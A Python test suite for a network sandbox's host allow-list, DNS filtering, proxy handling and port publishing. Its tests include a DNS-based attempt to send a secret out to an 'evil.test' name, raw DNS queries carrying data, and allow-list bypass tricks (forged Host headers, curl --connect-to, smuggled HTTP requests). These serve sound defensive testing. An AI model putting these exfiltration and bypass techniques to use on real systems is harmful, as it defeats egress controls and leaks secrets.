"""The allow-list and published ports, against hosts in a namespace that the tests make."""
import json
import re
import time
from pathlib import Path

import pytest
from conftest import PYTHON, descendants, eventually, need
from mcp_client import Client


def allow(*hosts):
    return [f"--allow-host={host}" for host in hosts]


TOOLS = {"curl": "curl -fsS https://example.org/hello http://EXAMPLE.org./hello",
         "git": "git clone -q https://example.org/repo.git",
         "npm": "npm install --cafile /cert --registry https://example.org --no-audit --no-update-notifier --fetch-retries 0 dep",
         "node": "node -e \"fetch('https://example.org/hello').then(r => r.text()).then(console.log)\"",
         "busybox": "busybox wget -q http://example.org/hello"}


@pytest.mark.parametrize("tool", TOOLS)
def test_real_tools_reach_an_allowed_host_and_no_other(net, tool):
    need(tool)
    done = net.sh(TOOLS[tool], *net.trust, *allow("Example.ORG."))
    assert (done.returncode, done.report["violations"]) == (0, []), done.stderr
    done = net.sh(TOOLS[tool], *net.trust, *allow("other.test"))
    assert done.returncode != 0 and "--allow-host example.org" in done.stderr
    assert done.report["violations"][0]["violation_type"] == "BLOCKED_HOST"


@pytest.mark.parametrize("target", [
    "http://198.51.100.10", "http://evil-example.org", "http://example.org.evil.test", "http://example.org:8080",
    "http://private.example.org", "http://loop.example.org", "http://own.example.org",
    "'http://[::ffff:198.51.100.10]'", "-H 'Host: other.test' http://example.org",
    "--connect-to ::example.org: https://other.test", "--connect-to ::example.org: https://a.example.org"])
def test_these_get_nowhere(net, target):
    command = f"curl -sk {target}/{net.marker}"
    done = net.sh(command, *allow("example.org", "*.example.org"))
    assert net.marker not in (net.net / "requests").read_text()
    assert done.returncode != 0 and done.report["violations"][0]["violation_type"] == "BLOCKED_HOST"
    net.host(command)
    assert net.marker in (net.net / "requests").read_text()


def test_addresses_ranges_ports_and_the_hosts_own_services(net):
    for rules, url in [(["198.51.100.0/24"], "198.51.100.77"), (["198.51.100.10:8080"], "198.51.100.10:8080"),
                       (["private.example.org", "10.9.0.1"], "private.example.org"),
                       (["localhost:8080"], "localhost:8080")]:
        assert net.ok(f"curl -sS http://{url}/hello", *allow(*rules)) == "hello\n"
    for rule, url in [("0.0.0.0/0", "10.9.0.1"), ("0.0.0.0/0", "203.0.113.5"), ("localhost:8080", "localhost")]:
        assert net.sh(f"curl -s http://{url}/hello", *allow(rule)).returncode == 7


def test_a_name_is_checked_again_when_it_moves(net):
    name = f"moved.n{net.marker[2:]}.example.org"
    child = net.start("sbx-run", *allow("*.example.org"), "sh", "-c",
                      f"curl -s {name}/hello; read x; curl -s {name}/hello", stdin=-1)
    assert child.stdout.readline() == "hello\n"
    (net.net / name).touch()
    time.sleep(1.1)
    out, err = child.communicate("\n")
    assert out == "" and "--allow-host 10.9.0.1:80" in err


def test_no_lookup_or_datagram_carries_data_out(net):
    secret = f"s{net.marker[2:]}"
    query = f"b'\\0\\0\\1\\0\\0\\1' + bytes(6) + bytes([{len(secret)}]) + b'{secret}\\0\\0\\1\\0\\1'"
    script = (f"getent hosts {secret}.evil.test; getent hosts {secret}.example.org; {PYTHON} -c \"import socket; "
              f"s = socket.socket(type=2); s.sendto({query}, ('198.51.100.53', 53)); s.recv(99)\"")
    net.attempt(script, *allow("*.example.org", "198.51.100.53:53"))
    assert secret not in (net.net / "lookups").read_text()
    net.host(script)
    assert {secret, f"{secret}.evil.test"} <= set((net.net / "lookups").read_text().split())


def records(net, rules, *questions):
    """Asks for each (name, type) through libc. The output has the end of each reply, or None."""
    return net.py(f"""
import ctypes
for name, kind in {questions!r}:
    reply = ctypes.create_string_buffer(512)
    size = ctypes.CDLL(None).res_query(name.encode(), 1, kind, reply, 512)
    print(reply.raw[:size][-12:] if size > 0 else None)""", *allow(*rules))


TXT, SRV = 16, 33


def test_srv_and_txt_records_of_a_listed_name_arrive(net):
    done = records(net, ["db.example.org:27017"], ("_mongodb._tcp.db.example.org", SRV), ("DB.example.org", TXT))
    assert done.stdout.splitlines() == [str(b"\5other\4test\0"), str(b"replicaSet=a")], done.stderr
    assert done.report["violations"] == []


def test_no_srv_or_txt_lookup_carries_data_out(net):
    secret = f"s{net.marker[2:]}"
    done = records(net, ["example.org", "*.example.org"], (f"{secret}.example.org", TXT), (f"_{secret}._tcp.example.org", SRV),
                   (f"_mongodb._{secret}.example.org", SRV), (f"_mongodb._tcp.{secret}.example.org", SRV),
                   (f"_mongodb._tcp.{secret}.test", SRV))
    assert done.stdout.split() == ["None"] * 5 and secret not in (net.net / "lookups").read_text()
    assert [violation["destination_host"] for violation in done.report["violations"]] == [f"{secret}.test"]
    records(net, [f"{secret}.example.org"], (f"{secret}.example.org", TXT))
    assert secret in (net.net / "lookups").read_text()


STRICT_PROXY = {"HTTPS_PROXY": "http://me:p%40ss@10.9.0.2:3129"}


@pytest.mark.parametrize("proxy", [{}, STRICT_PROXY], ids=["direct", "proxy"])
def test_apt_uses_an_allowed_mirror_without_a_violation(net, proxy):
    need("apt-get")
    done = net.sh("""cd /tmp; mkdir -p lists/partial; echo 'deb [trusted=yes] http://example.org/apt ./' > sources.list
        echo 'Dir::Etc /tmp; Dir::State /tmp; Dir::Cache /tmp; Dir::State::status /tmp/status;' > apt.conf; touch status
        APT_CONFIG=apt.conf apt-get -qq -o APT::Sandbox::User=root update; cat lists/*Packages""", *allow("example.org"), env=proxy)
    assert "Package: dep" in done.stdout and done.report["violations"] == [], done.stderr


def test_connections_behave_as_direct_ones(net):
    code = """
import socket
def attempt(action):
    try: print(action())
    except OSError as error: print(type(error).__name__)
slow = socket.create_connection(("example.org", 25)); print(slow.recv(99))
slow.sendall(bytes(30_000_000)); slow.shutdown(socket.SHUT_WR); print(slow.recv(99), slow.recv(99))
rude = socket.create_connection(("example.org", 9)); rude.send(b"x"); attempt(lambda: rude.recv(9))
attempt(lambda: socket.create_connection(("example.org", 1)))
echo = socket.create_connection(("example.org", 7), 9); echo.send(b"ping"); print(echo.recv(9))"""
    done = net.py(code, *allow(*(f"example.org:{port}" for port in (25, 9, 1, 7))), "--audit-log", "audit")
    assert done.stdout == net.call(PYTHON, "-c", code).stdout and "ping" in done.stdout
    assert {"host": "example.org", "port": 25, "count": 1, "bytes_sent": 30000000, "bytes_received": 18} \
        in json.loads((net.top / "audit").read_text())["connections"]


def test_what_is_sent_last_still_arrives(net):
    size = 200000 + int(net.marker[-4:])
    net.py(f"import socket; s = socket.create_connection(('example.org', 25)); s.recv(99); s.sendall(bytes({size}))",
           *allow("example.org:25"))
    assert eventually(lambda: str(size) in (net.net / "counts").read_text())


def test_a_thousand_connections_hold_in_bounded_memory(net):
    child = net.start("sbx-run", *allow("example.org:7"), "--ulimit", "nofile=2000", PYTHON, "-uc", """
import socket
all = [socket.create_connection(("example.org", 7)) for _ in range(1000)]
for n, one in enumerate(all): one.send(b"%d" % n)
print(sum(one.recv(9) == b"%d" % n for n, one in enumerate(all))); input()""", stdin=-1)
    assert child.stdout.readline() == "1000\n"
    keeper = Path(f"/proc/{descendants(child.pid)[0]}/status").read_text()
    assert int(re.search(r"VmHWM:\s+(\d+)", keeper)[1]) < 16 << 10


def test_the_operators_proxy_is_used_and_stays_outside(net):
    name = f"p{net.marker[2:]}.example.org"
    proxy = {"HTTPS_PROXY": "http://me:p%40ss@10.9.0.2:3128", "NO_PROXY": f"direct.{name}, .other.test"}
    out = net.ok(f"curl -sSk https://{name}/hello https://direct.{name}/hello; env", *allow("*.example.org"), env=proxy)
    assert out.startswith("hello\nhello\n") and "ss@" not in out
    assert [line for line in (net.net / "proxied").read_text().split() if name in line] == [f"{name}:443"]


def test_plain_http_passes_a_proxy_that_gives_no_tunnel(net):
    done = net.sh("""cd /tmp; curl -sS example.org/hello example.org:8080/hello; curl -sSO example.org/long; seq 500000 | cmp - long
        curl -sS -HExpect: -T long example.org/up; curl -sS -HExpect: -T - example.org/up < long""",
                  *allow("example.org", "example.org:8080"), env=STRICT_PROXY)
    size = str((net.net / "www/long").stat().st_size)
    assert (done.stdout.split(), done.stderr) == (["hello", "hello", size, size], "")
    assert "http://example.org:8080/hello" in (net.net / "proxied").read_text().split()


def test_a_proxy_without_a_tunnel_opens_no_other_host_and_keeps_its_password(net):
    done = net.py(f"""
import socket
def ask(text):
    peer = socket.create_connection(("example.org", 80)); peer.sendall(text.encode())
    try: print(peer.makefile().read())
    except ConnectionResetError: print("reset")
ask("GET /hello HTTP/1.1\\r\\n\\r\\nGET http://other.test/{net.marker} HTTP/1.1\\r\\n\\r\\n")
ask("GET /{net.marker} HTTP/1.1\\r\\nHost: other.test\\r\\n\\r\\n")
ask("GET /denied HTTP/1.1\\r\\n\\r\\n")""", *allow("example.org"), env=STRICT_PROXY)
    assert re.findall("hello|reset|403|Basic", done.stdout) == ["hello", "reset", "403"], done.stderr
    assert net.marker not in (net.net / "proxied").read_text() + (net.net / "requests").read_text()
    assert [violation["destination_host"] for violation in done.report["violations"]] == ["other.test"]
    assert "answered 403 to an HTTP request for example.org:80" in done.stderr
    assert "Basic" in net.host(f"curl -sx {STRICT_PROXY['HTTPS_PROXY']} example.org/denied")


@pytest.mark.parametrize("proxy, url, hint, fix", [
    ("10.9.0.2:3128", "http://example.org", "answered 407 to CONNECT example.org:80; give it a login",
     {"HTTPS_PROXY": "http://me:p%40ss@10.9.0.2:3128"}),
    ("10.9.0.2:3129", "https://example.org", "answered 403 to CONNECT example.org:443", {"NO_PROXY": "example.org"}),
    ("10.9.0.2:1", "https://example.org", "gave no answer for example.org:443", {"NO_PROXY": "example.org"})])
def test_a_hint_says_what_the_proxy_answered(net, proxy, url, hint, fix):
    command, env = f"curl -sk {url}/hello", {"HTTPS_PROXY": f"http://{proxy}"}
    done = net.sh(command, *allow("example.org"), env=env)
    assert done.returncode != 0 and hint in done.stderr and done.report["violations"] == []
    assert net.ok(command, *allow("example.org"), env={**env, **fix}) == "hello\n"


def test_another_protocol_learns_that_the_proxy_gives_no_tunnel(net):
    done = net.py("""
import socket
waits, speaks = (socket.create_connection(("example.org", port), 30) for port in (25, 7))
speaks.send(b"SSH-2.0-x\\r\\n")
for peer in speaks, waits:
    try: peer.recv(9)
    except ConnectionResetError: print("reset")""", *allow("example.org:25", "example.org:7"), env=STRICT_PROXY)
    assert done.stdout.split() == ["reset", "reset"]
    assert set(re.findall(r"answered 403 to CONNECT example.org:(\d+)", done.stderr)) == {"25", "7"}


def test_strict_gets_tcp_once_a_host_is_allowed(net):
    assert net.ok("curl -sS example.org/hello", "--preset", "strict", *allow("example.org")) == "hello\n"


def fetches(net, address):
    return net.call("curl", "-sm", "5", f"http://{address}/who").stdout


def test_a_published_port_is_on_loopback_only(net):
    child = net.start("sbx-run", "-p", "18000:80", "sh", "-c", f"echo me > who; {PYTHON} -m http.server 80")
    assert eventually(lambda: fetches(net, "127.0.0.1:18000") == "me\n")
    assert fetches(net, "203.0.113.5:18000") == ""
    assert "already in use" in net.run("-p", "18000:80", "true").stderr
    child.terminate()
    child.wait()


def test_under_mcp_the_port_leads_to_the_session_that_listens(net):
    client = Client(net, "-p", "18001:3000")
    _, second, _ = client.session(), client.session(), client.session()
    client.run(f"echo second > who; {PYTHON} -m http.server 3000", session=second, background=True)
    assert eventually(lambda: fetches(net, "127.0.0.1:18001") == "second\n")
    assert {fetches(net, "127.0.0.1:18001") for _ in range(20)} == {"second\n"}
    client.process.terminate()
    client.process.wait()


def test_a_server_is_installed_once_and_then_run_without_the_registry(net):
    need("npx")
    npx = ["npx", "--cafile", "/cert", "--registry", "https://example.org"]
    done = net.run("--home", "tool", *net.trust, *allow("example.org"), *npx, "-y", "dep")
    assert done.returncode == 0, done.stderr
    server = net.start("sbx-mcp", "--home", "tool", "--secret", "env=TOKEN,host=other.test", "--",
                       *npx[:1], *npx[3:], "--offline", "dep", env={"TOKEN": "ghp_the-token", "SSL_CERT_FILE": f"{net.net}/cert"}, stdin=-1)
    said = ""
    while "the wrapped server ended" not in said:
        line = server.stderr.readline()
        assert line, said
        said += line
    assert said.count("hello") == 1 and "ghp_" in said and "the-token" not in said
